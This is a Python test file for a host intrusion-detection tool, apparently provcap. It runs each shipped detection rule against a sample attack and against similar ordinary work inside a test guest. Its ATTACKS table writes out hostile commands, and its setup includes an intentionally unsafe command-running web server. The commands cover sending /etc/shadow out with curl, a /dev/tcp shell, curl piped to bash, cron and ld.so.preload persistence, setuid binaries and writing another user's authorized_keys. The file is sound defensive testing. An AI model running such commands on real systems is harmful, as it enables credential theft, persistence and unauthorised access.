# SPDX-License-Identifier: GPL-2.0
"""Each shipped rule, on real programs: something that it must catch, and ordinary work like that.

Clients and servers are in the guest, on the address 192.0.2.7.
"""
import json
import re

import pytest

from alerts import SHIPPED, detect, names
from journal import NOBODY, Journal, python
from machine import PACKAGES
from stage import CONTAINER_LOG

APPLICATION = """
    import http.server, subprocess
    class Handler(http.server.SimpleHTTPRequestHandler):
        def answer(self, act):
            act(self.rfile.read(int(self.headers["Content-Length"])))
            self.send_response(204); self.end_headers()
        def do_PUT(self):
            self.answer(lambda body: open(self.path, "wb").write(body))
        def do_POST(self):
            self.answer(lambda body: self.path == "/run" and subprocess.run(body.split(b",")))
    http.server.ThreadingHTTPServer(("", 80), Handler).serve_forever()
"""

SET_UP = f"""
    PACKAGES={PACKAGES}; . /usr/local/bin/login-server; S=http://192.0.2.7
    busybox ip address add 192.0.2.7/32 dev lo
    add_programs; add_people; start_sshd; chmod 755 .
    install -o alice key /home/alice/.ssh/id_ed25519
    as_alice() {{ sh -c 'echo 2001 >/proc/self/loginuid; eval "$0"' "$1"; }}
    log_in() {{ ssh -q -F /dev/null -i key -o StrictHostKeyChecking=no \\
        -o UserKnownHostsFile=/dev/null alice@192.0.2.7 "$@"; }}
    mkdir -p site volume image/bin storage /var/lib/containers /etc/cron.d /etc/profile.d
    echo made-up >secret; echo true >site/script; echo '#define LIMIT 0' >site/limit.h
    printf '%s\\n' '#include "limit.h"' 'int main(void) {{ return LIMIT; }}' >main.c
    for n in $(seq 25); do install -m 600 /dev/null private$n; done
    mount --bind storage /var/lib/containers; cp /bin/busybox image/bin
    tar -C image -cf image.tar .; pod import -q image.tar localhost/tiny:1
    in_container() {{ pod run --rm --network none --ulimit nofile=1024 --ulimit nproc=1024 \\
        -v "$PWD/volume:/data" -v /etc/cron.d:/cron localhost/tiny:1 busybox sh -c "$1"; }}
    cat >app.py <<'END'
{re.sub(r"(?m)^    ", "", APPLICATION)}
END
    daemon sh -c 'cd site; exec python3 -IS ../app.py 2>/dev/null'; await listening 80
"""

# For each rule: what must raise it, and a part of the alert's "what".
ATTACKS = {
    "request_code": ("curl -s -T site/script $S$PWD/uploaded; sh uploaded", "/uploaded"),
    "service_command": ("curl -s -d 'sh,-c,exit 0' $S/run", "exit 0"),
    "service_script": ("curl -s -d sh,script $S/run", "sh script"),
    "service_tool": ("curl -s -d whoami $S/run", "whoami"),
    "request_persistence": ("curl -s -T site/script $S/etc/cron.d/web", "/etc/cron.d/web"),
    "container_code": ("in_container 'echo true >/data/hook; echo >/cron/pod'; sh volume/hook",
                       "/volume/hook"),
    "container_persistence": ("", "/cron/pod"),
    "downloaded_code": ("curl -s -o fetched $S/script; sh fetched", "/fetched"),
    "piped_download": ("curl -s $S/script | bash", "pipe"),
    "downloaded_source": ("curl -sO $S/limit.h; cc -c main.c", "/limit.h"),
    "downloaded_persistence": ("curl -s -o /etc/profile.d/got $S/script", "/etc/profile.d/got"),
    "network_shell": ("echo exit | busybox nc -l -p 99 & await listening 99\n"
                      "bash -c 'sh </dev/tcp/192.0.2.7/99'", "192.0.2.7:99"),
    "memory_program": (python("""
        import os
        os.write(fd := os.memfd_create("hidden"), open("/bin/true", "rb").read())
        os.execve(fd, ["true"], {})"""), "memfd:hidden"),
    "stray_module": ("xz -dcf $(modinfo -n dummy) >stray.ko; insmod stray.ko", "/stray.ko"),
    "many_refusals": (f"{NOBODY} cat private* 2>/dev/null || true", "EACCES"),
    "others_home": ("as_alice 'echo >>/home/bob/.ssh/authorized_keys'", "/home/bob/"),
    "new_account": ("useradd intruder", "/etc/passwd"),
    "preload": ("echo >/etc/ld.so.preload; rm /etc/ld.so.preload", "ld.so.preload"),
    "setuid": ("cp /bin/true rooted; chmod u+s rooted", "/rooted"),
    "secret_left": ("gzip <secret >packed; curl -s --data-binary @packed $S/", "/secret"),
    "credential_left": ("base64 /etc/shadow | curl -s -d @- $S/", "/etc/shadow"),
    "credential_copied": ("log_in cat .ssh/id_ed25519 >/dev/null", "id_ed25519"),
}

PUBLISH = """
    publish() {
        mkdir -p tool/DEBIAN tool/usr/bin tool/etc/cron.d site/apt
        printf '%s\\n' 'Package: tool' "Version: $1" 'Architecture: all' 'Description: a tool' \\
            'Maintainer: nobody' >tool/DEBIAN/control
        printf '%s\\n' '#!/bin/sh' "useradd -r tool$1; chmod u+s /usr/bin/tool" \\
            >tool/DEBIAN/postinst
        chmod 755 tool/DEBIAN/postinst; cp /bin/true tool/usr/bin/tool; echo >tool/etc/cron.d/tool
        dpkg-deb -Zgzip -b tool site/apt/tool$1.deb
        { cat tool/DEBIAN/control; echo "Filename: tool$1.deb"
          stat -c 'Size: %s' site/apt/tool$1.deb
          echo "SHA256: $(sha256sum <site/apt/tool$1.deb | cut -c-64)"; } >Packages$1
    }
    publish 1; publish 2; mkdir -p apt/lists/partial apt/archives/partial apt/etc dpkg/updates
    : >dpkg/status; echo "deb [trusted=yes] $S/apt ./" >apt/etc/sources.list
    printf '%s;\\n' "Dir::Etc \\"$PWD/apt/etc\\"" "Dir::State \\"$PWD/apt\\"" \\
        "Dir::Cache \\"$PWD/apt\\"" "Dir::State::status \\"$PWD/dpkg/status\\"" \\
        "DPkg::Options:: \\"--admindir=$PWD/dpkg\\"" 'APT::Sandbox::User root' >apt/config
    export APT_CONFIG=$PWD/apt/config GIT_CONFIG_GLOBAL=/dev/null
    git init -q origin; cp main.c site/limit.h site/script origin; git -C origin add .
    git -C origin -c user.name=a -c user.email=a@example.org commit -qm first
    git clone -q --bare origin site/repo; git -C site/repo update-server-info
"""

# For some rules: ordinary work that is like what they catch.
ORDINARY = {
    "downloaded_code downloaded_persistence new_account setuid": """
        for version in 1 2; do
            cp Packages$version site/apt/Packages; rm -f apt/lists/*Packages
            apt-get -qq update; apt-get -qqy install tool; tool
        done; id tool2""",
    "downloaded_source": "git clone -q $S/repo; cd repo; cc main.c; ./a.out; sh script; cd ..",
    "request_code": "curl -s -T main.c $S$PWD/site/photo; curl -s $S/photo; wc site/photo",
    "service_command service_script service_tool": "log_in 'sh -c id; sh site/script || true'",
    "service_command": "curl -s -d date $S/run",
    "request_persistence others_home preload": """
        log_in 'echo >>.profile; echo | sudo tee -a /etc/cron.d/admin /etc/ld.so.conf'""",
    "container_code container_persistence memory_program": """
        in_container 'echo true >/data/a; busybox sh /data/a; busybox mkdir -p /etc
            echo >/etc/crontab'; cat volume/a""",
    "piped_download": "echo true | sh; curl -s $S/script | wc",
    "network_shell": "bash -c 'exec 3<>/dev/tcp/192.0.2.7/22; read -r banner <&3'",
    "stray_module": "modprobe veth",
    "many_refusals": f"for n in 1 2 3; do {NOBODY} cat private[1-9] 2>/dev/null || true; done",
    "secret_left credential_left": """
        tar cf backup.tar secret /etc/shadow 2>/dev/null; curl -s -d @main.c $S/""",
    "credential_copied": "log_in -tt sudo tail -1 /etc/shadow",
}
OWN_NAMES = {rule["name"] for rule in SHIPPED} - {"refusal", "sensor_loss", "sensor_blind",
                                                  "sensor_limited"}


def alerts_of(machine, steps, before=""):
    job = machine.run("\n".join([SET_UP, before, "load; start_recorder", *steps, "stop_recorder"]),
                      seconds=600, expected_log=CONTAINER_LOG)
    return detect(Journal(job).folder, "--secret", f"{job.cwd}/secret")


@pytest.mark.stock
def test_each_shipped_rule_catches_its_attack(own_guest):
    assert ATTACKS.keys() == OWN_NAMES
    alerts = alerts_of(own_guest(), [script for script, _ in ATTACKS.values()])
    said = [(name, alert["summary"]["what"]) for name, alert in zip(names(alerts), alerts)]
    assert not [rule for rule, (_, part) in ATTACKS.items()
                if not any(name == rule and part in what for name, what in said)], said


@pytest.mark.stock
def test_no_shipped_rule_catches_ordinary_work(own_guest):
    assert {name for key in ORDINARY for name in key.split()} == OWN_NAMES
    alerts = alerts_of(own_guest(), ORDINARY.values(), PUBLISH)
    assert not [(name, alert["summary"]) for name, alert in zip(names(alerts), alerts)]


@pytest.mark.stock
def test_unprivileged_follower_writes_to_the_system_journal(guest):
    job = guest.run(f"""
        mkdir -p /run/systemd/journal /run/log/journal; mkdir -m 777 state
        echo 0123456789abcdef0123456789abcdef >/etc/machine-id
        export LD_LIBRARY_PATH={PACKAGES}/usr/lib/x86_64-linux-gnu/systemd
        daemon {PACKAGES}/lib/systemd/systemd-journald; await test -S /run/systemd/journal/socket
        load; start_recorder; chmod -R a+rX /run/journal
        follow() {{ daemon {NOBODY} provcap detect /run/journal --follow --format journal \\
            --cursor state/cursor --index state/index; }}
        logged() {{ {PACKAGES}/bin/journalctl -o json -t provcap-detect | tee "$OUT/log" |
            grep -q "$1"; }}
        follow; install -m 4755 /bin/true first; await logged /first
        await grep -q '"segment": [1-9]' state/cursor; kill $!
        install -m 4755 /bin/true second; follow; await logged /second
    """, expected_log="systemd-journald")
    entries = [json.loads(line) for line in job.read("log").splitlines()]
    assert [entry["PROVCAP_PATH"] for entry in entries] == [f"{job.cwd}/first", f"{job.cwd}/second"]
    assert (entries[0]["PRIORITY"], entries[0]["PROVCAP_LEVEL"], entries[0]["_UID"]) == (
        "4", "medium", "65534")
